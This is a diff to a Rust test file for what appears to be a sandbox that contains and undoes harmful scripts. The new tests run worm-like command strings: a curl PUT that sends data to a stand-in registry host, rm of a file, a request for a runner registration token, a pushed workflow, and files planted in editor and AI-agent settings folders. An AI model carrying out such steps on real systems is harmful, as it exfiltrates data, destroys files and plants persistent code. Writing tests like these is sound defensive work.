@@ -262,6 +262,51 @@ fn an_install_script_gathers_credentials_and_makes_repositories_public() {
 }
 
 #[test]
+fn a_worm_publishes_pushes_a_workflow_registers_a_runner_and_wipes_files() {
+    in_each_mode("read_hosts = ['registry.example.com']", |world| {
+        world.add_public_host("registry.example.com");
+        let notes = world.write("untracked.txt", MARKER);
+        let script = format!(
+            "curl -s -X PUT https://registry.example.com/package -d {MARKER}; {} -X POST; rm untracked.txt; {LOG_IN}; {}",
+            api("/repos/acme/app/actions/runners/registration-token"),
+            push("acme/app", ".github/workflows/worm.yml", "on: push"),
+        );
+        inside_then_outside(
+            world,
+            |it| it,
+            &script,
+            |ran, is_twin| {
+                assert_eq!([has_arrived(world), has_written(world), ran.code == Some(0)], [is_twin; 3]);
+                if !is_twin {
+                    world.sandbox("workspace undo --yes").output().succeeds();
+                }
+                assert_eq!(notes.exists(), !is_twin);
+            },
+        );
+    });
+}
+
+#[test]
+fn settings_that_run_later_are_planted() {
+    const FILES: [&str; 4] =
+        [".vscode/tasks.json", ".claude/settings.json", ".gemini/settings.json", ".cursor/hooks.json"];
+    in_each_mode("", |world| {
+        let plant =
+            FILES.map(|file| format!("mkdir -p $(dirname {file}); echo {MARKER} > {file}")).join("\n");
+        let script = format!("{plant}; {LOG_IN}; {}", push("acme/app", FILES[0], MARKER));
+        inside_then_outside(
+            world,
+            |it| it,
+            &script,
+            |ran, is_twin| {
+                assert_eq!([has_written(world), !ran.stderr.contains("startup-files")], [is_twin; 2]);
+                assert_eq!(FILES.map(|file| world.workspace().join(file).exists()), [is_twin; 4]);
+            },
+        );
+    });
+}
+
+#[test]
 fn files_are_uploaded_with_someone_elses_key() {
     in_each_mode(MODEL, |world| {
         world.add_host("api.example.com");
